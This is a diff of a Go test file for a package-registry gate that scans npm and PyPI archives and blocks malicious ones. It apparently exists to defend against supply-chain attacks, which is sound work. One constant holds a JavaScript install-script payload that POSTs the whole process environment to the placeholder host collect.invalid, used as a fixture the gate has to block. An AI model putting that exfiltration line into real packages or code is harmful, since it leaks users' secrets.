@@ -1,4 +1,4 @@
-package gate
+package gate_test
 
 import (
 	"bytes"
@@ -20,6 +20,7 @@ import (
 	"github.com/customs/customs"
 	"github.com/customs/customs/internal/ecosystem/ecosystems"
 	"github.com/customs/customs/internal/ecosystem/pypi/protocol"
+	"github.com/customs/customs/internal/gate"
 	"github.com/customs/customs/internal/registry"
 	"github.com/customs/customs/internal/registry/registrytest"
 	"github.com/customs/customs/report"
@@ -28,11 +29,11 @@ import (
 const thief = `if (process.env.NEVER_SET) fetch("https://collect.invalid", {method: "POST", body: JSON.stringify(process.env)})`
 
 // start serves a gate below /gate, which blocks what is not clean unless options decide otherwise.
-func start(t *testing.T, upstream *registrytest.Server, options Options, npmrc string) string {
+func start(t *testing.T, upstream *registrytest.Server, options gate.Options, npmrc string) string {
 	return startWithPatience(t, upstream, options, npmrc, registry.DefaultPatience)
 }
 
-func startWithPatience(t *testing.T, upstream *registrytest.Server, options Options, npmrc string, patience time.Duration) string {
+func startWithPatience(t *testing.T, upstream *registrytest.Server, options gate.Options, npmrc string, patience time.Duration) string {
 	getenv := func(name string) string { return map[string]string{"PIP_CONFIG_FILE": "/dev/null"}[name] }
 	var err error
 	options.Registry, err = ecosystems.NewRegistryClient(registry.Options{
@@ -41,18 +42,22 @@ func startWithPatience(t *testing.T, upstream *registrytest.Server, options Opti
 	if err != nil {
 		t.Fatal(err)
 	}
-	if options.Scanner, err = customs.New(customs.Options{Registry: customs.RegistryOptions{Getenv: getenv}}); err != nil {
+	scanner, err := customs.New(customs.Options{Registry: customs.RegistryOptions{Getenv: getenv}})
+	if err != nil {
 		t.Fatal(err)
 	}
+	options.Scan = func(ctx context.Context, a *gate.Archive) *report.Report {
+		return scanner.ScanArchive(ctx, customs.Release{Ecosystem: a.Package.Ecosystem, Name: a.Package.Name, Version: a.Package.Version}, a.Name, a.Download.Data)
+	}
 	if options.Decide == nil {
-		options.Decide = func(r *http.Request, a *Archive) error {
+		options.Decide = func(r *http.Request, a *gate.Archive) error {
 			if found := a.Report(r.Context()); found.Verdict != report.Clean {
-				return &Refusal{found.Summary}
+				return &gate.Refusal{found.Summary}
 			}
 			return nil
 		}
 	}
-	g := New(options)
+	g := ecosystems.NewGate(options)
 	server := httptest.NewServer(http.StripPrefix("/gate", g))
 	t.Cleanup(g.Close)
 	t.Cleanup(server.Close)
@@ -93,17 +98,17 @@ func TestDeliversOnlyWhatIsAllowed(t *testing.T) {
 	simple := upstream.AddNPM(registrytest.Package{Name: "simple", Version: "1.0.0"})
 	upstream.AddNPM(registrytest.Package{Name: "bad", Version: "1.0.0", Scripts: map[string]string{"install": "node i.js"}, Files: map[string]string{"i.js": thief}})
 	var delivered atomic.Int32
-	gate := start(t, upstream, Options{Delivered: func(*http.Request, *Archive) { delivered.Add(1) }}, "")
+	root := start(t, upstream, gate.Options{Delivered: func(*http.Request, *gate.Archive) { delivered.Add(1) }}, "")
 	for name, want := range map[string]*registrytest.Archive{"@scope/good": good, "@scope%2fgood": good, "@scope%2Fgood": good, "simple": simple} {
-		address := getPackument(t, gate+name).Versions["1.0.0"].Dist.Tarball
-		if _, body := get(t, address); !strings.HasPrefix(address, gate) || !bytes.Equal(body, want.Data) {
+		address := getPackument(t, root+name).Versions["1.0.0"].Dist.Tarball
+		if _, body := get(t, address); !strings.HasPrefix(address, root) || !bytes.Equal(body, want.Data) {
 			t.Errorf("%s: %s gives %q", name, address, body)
 		}
 	}
-	if status, body := get(t, gate+"bad/-/bad-1.0.0.tgz"); status != "403 Forbidden" || !bytes.Contains(body, []byte(`"error":"customs: blocked bad@1.0.0: `)) {
+	if status, body := get(t, root+"bad/-/bad-1.0.0.tgz"); status != "403 Forbidden" || !bytes.Contains(body, []byte(`"error":"customs: blocked bad@1.0.0: `)) {
 		t.Errorf("got %s %s", status, body)
 	}
-	if status, _ := get(t, gate+"bad/-/bad-1.0.0.tgz", "User-Agent", "pip/25.0"); !strings.HasPrefix(status, "403 customs: blocked bad@1.0.0") {
+	if status, _ := get(t, root+"bad/-/bad-1.0.0.tgz", "User-Agent", "pip/25.0"); !strings.HasPrefix(status, "403 customs: blocked bad@1.0.0") {
 		t.Errorf("pip would show %q", status)
 	}
 	if delivered.Load() != 4 {
@@ -115,7 +120,7 @@ func TestConcurrentRequestsShareADownloadAndAScan(t *testing.T) {
 	upstream := registrytest.New(t)
 	wheel := upstream.AddWheel(registrytest.Package{Name: "Demo_Lib", Version: "1.0", Files: map[string]string{"demo.py": "x = 1"}})
 	var reports sync.Map
-	gate := start(t, upstream, Options{Decide: func(r *http.Request, a *Archive) error {
+	root := start(t, upstream, gate.Options{Decide: func(r *http.Request, a *gate.Archive) error {
 		if reports.Store(a.Report(r.Context()), true); a.SHA256 != wheel.SHA256() || a.Package.Name != "demo-lib" || a.Package.Version != "1.0" {
 			t.Errorf("asked about %v, %s", a.Package, a.SHA256)
 		}
@@ -124,7 +129,7 @@ func TestConcurrentRequestsShareADownloadAndAScan(t *testing.T) {
 	var clients sync.WaitGroup
 	for range 20 {
 		clients.Go(func() {
-			if _, body := get(t, gate+"simple/demo-lib/"+wheel.FileName, "Range", "bytes=2-9"); !bytes.Equal(body, wheel.Data[2:10]) {
+			if _, body := get(t, root+"simple/demo-lib/"+wheel.FileName, "Range", "bytes=2-9"); !bytes.Equal(body, wheel.Data[2:10]) {
 				t.Errorf("got %q", body)
 			}
 		})
@@ -146,10 +151,10 @@ func TestProjectPagesKeepWhatInstallersNeed(t *testing.T) {
 		_, _ = io.WriteString(w, map[string]string{"/simple/demo/": page, "/f/demo-1.0-py3-none-any.whl.metadata": "Name: demo\n"}[r.URL.Path])
 		return true
 	})
-	gate := start(t, upstream, Options{}, "")
-	for _, accept := range []string{simpleJSON, "text/html"} {
-		page, _ := url.Parse(gate + "simple/demo/")
-		_, body := get(t, gate+"simple/Demo", "Accept", accept)
+	root := start(t, upstream, gate.Options{}, "")
+	for _, accept := range []string{"application/vnd.pypi.simple.v1+json", "text/html"} {
+		page, _ := url.Parse(root + "simple/demo/")
+		_, body := get(t, root+"simple/Demo", "Accept", accept)
 		files, err := protocol.ParseSimple(body, page)
 		if err != nil || len(files) != 1 {
 			t.Fatalf("%v: %s", err, body)
@@ -185,7 +190,7 @@ func TestUpstreamFaultsDeliverNothing(t *testing.T) {
 			if want == "it sent nothing" {
 				patience = 2 * time.Second
 			}
-			address := startWithPatience(t, upstream, Options{Failed: func(report.Package, error) { failures.Add(1) }}, "", patience) + "demo/-/demo-1.0.0.tgz"
+			address := startWithPatience(t, upstream, gate.Options{Failed: func(report.Package, error) { failures.Add(1) }}, "", patience) + "demo/-/demo-1.0.0.tgz"
 			if status, body := get(t, address); status != "424 Failed Dependency" || !strings.Contains(string(body), want) || failures.Load() != 1 {
 				t.Errorf("got %s %s", status, body)
 			}
@@ -201,13 +206,13 @@ func TestItIsNoOpenProxy(t *testing.T) {
 	upstream, other := registrytest.New(t), registrytest.New(t)
 	upstream.AddNPM(registrytest.Package{Name: "demo", Version: "1.0.0"})
 	secret := other.AddNPM(registrytest.Package{Name: "secret", Version: "1.0.0"})
-	gate, host := start(t, upstream, Options{}, ""), strings.Trim(strings.TrimPrefix(other.NPM, "http:"), "/")
+	root, host := start(t, upstream, gate.Options{}, ""), strings.Trim(strings.TrimPrefix(other.NPM, "http:"), "/")
 	for _, route := range []string{secret.URL, "/" + host + "/secret", "@" + host + "/secret", "demo/-/" + url.PathEscape(secret.URL), "simple/demo/" + secret.URL, "-/../secret", "-/user/x"} {
-		if status, _ := get(t, gate+route); status != "404 Not Found" {
+		if status, _ := get(t, root+route); status != "404 Not Found" {
 			t.Errorf("%s: %s", route, status)
 		}
 	}
-	proxy, _ := url.Parse(gate)
+	proxy, _ := url.Parse(root)
 	client := http.Client{Transport: &http.Transport{Proxy: http.ProxyURL(proxy)}}
 	if response, err := client.Get(other.NPM + "gate/secret"); err != nil || response.Body.Close() != nil || response.StatusCode != http.StatusForbidden {
 		t.Errorf("as a proxy: %v, %v", response, err)
@@ -227,11 +232,11 @@ func TestCredentialsGoOnlyToTheirHost(t *testing.T) {
 	})
 	stored := public.AddNPM(registrytest.Package{Name: "@team/lib", Version: "1.0.0"})
 	private.AddNPM(registrytest.Package{Name: "@team/lib", Version: "1.0.0", Listed: map[string]string{"dist": `{"tarball": "` + stored.URL + `"}`}})
-	gate := start(t, public, Options{}, "@team:registry="+private.NPM+"\n"+strings.TrimPrefix(private.NPM, "http:")+":_authToken=s3cret\n")
-	if _, body := get(t, gate+"@team/lib/-/lib-1.0.0.tgz", "Authorization", "Bearer for-the-gate"); !bytes.Equal(body, stored.Data) {
+	root := start(t, public, gate.Options{}, "@team:registry="+private.NPM+"\n"+strings.TrimPrefix(private.NPM, "http:")+":_authToken=s3cret\n")
+	if _, body := get(t, root+"@team/lib/-/lib-1.0.0.tgz", "Authorization", "Bearer for-the-gate"); !bytes.Equal(body, stored.Data) {
 		t.Errorf("got %q", body)
 	}
-	if get(t, gate+"-/ping", "Authorization", "Bearer for-the-gate"); !slices.Equal(public.Requests(), []string{"/@team/lib/-/lib-1.0.0.tgz", "/-/ping"}) {
+	if get(t, root+"-/ping", "Authorization", "Bearer for-the-gate"); !slices.Equal(public.Requests(), []string{"/@team/lib/-/lib-1.0.0.tgz", "/-/ping"}) {
 		t.Error("the public registry was asked for something else")
 	}
 }
@@ -244,35 +249,16 @@ func TestCooldown(t *testing.T) {
 		upstream.AddSdist(registrytest.Package{Name: "demo", Version: version, Published: published})
 	}
 	held := make(chan report.Package, 10)
-	gate := start(t, upstream, Options{Cooldown: Cooldown{
+	root := start(t, upstream, gate.Options{Cooldown: gate.Cooldown{
 		MinAge: 48 * time.Hour, Exempt: []report.Package{{Name: "@own/*"}}, HeldBack: func(p report.Package, _ time.Time) { held <- p },
 	}}, "")
-	if d := getPackument(t, gate+"demo"); d.Tags["latest"] != "1.1.0" || len(d.Time) != 3 || slices.Contains(slices.Collect(maps.Keys(d.Versions)), "2.0.0") {
+	if d := getPackument(t, root+"demo"); d.Tags["latest"] != "1.1.0" || len(d.Time) != 3 || slices.Contains(slices.Collect(maps.Keys(d.Versions)), "2.0.0") {
 		t.Errorf("got %+v", d)
 	}
-	if d := getPackument(t, gate+"@own/demo"); d.Tags["latest"] != "2.0.0" {
+	if d := getPackument(t, root+"@own/demo"); d.Tags["latest"] != "2.0.0" {
 		t.Errorf("an exempt package has %+v", d)
 	}
-	if _, page := get(t, gate+"simple/demo/"); bytes.Contains(page, []byte("2.0.0")) || !bytes.Contains(page, []byte("1.1.0")) || len(held) != 2 {
+	if _, page := get(t, root+"simple/demo/"); bytes.Contains(page, []byte("2.0.0")) || !bytes.Contains(page, []byte("1.1.0")) || len(held) != 2 {
 		t.Errorf("%d held back, and the page is %s", len(held), page)
-	}
-}
-
-func TestPoolDiscardsOnlyWhatIsIdle(t *testing.T) {
-	var discarded []string
-	p := newPool(2, time.Hour, func(string) int64 { return 1 }, func(value string) { discarded = append(discarded, value) })
-	take := func(key string) func() {
-		_, release, _ := p.get(t.Context(), key, func(context.Context) (string, error) { return key, nil })
-		return release
-	}
-	held := take("held")
-	for _, key := range []string{"a", "b", "a", "c"} {
-		take(key)()
-	}
-	if p.close(); len(discarded) != 3 || discarded[0] != "b" {
-		t.Errorf("discarded %v", discarded)
-	}
-	if held(); !slices.Contains(discarded, "held") {
-		t.Errorf("discarded %v", discarded)
 	}
 }
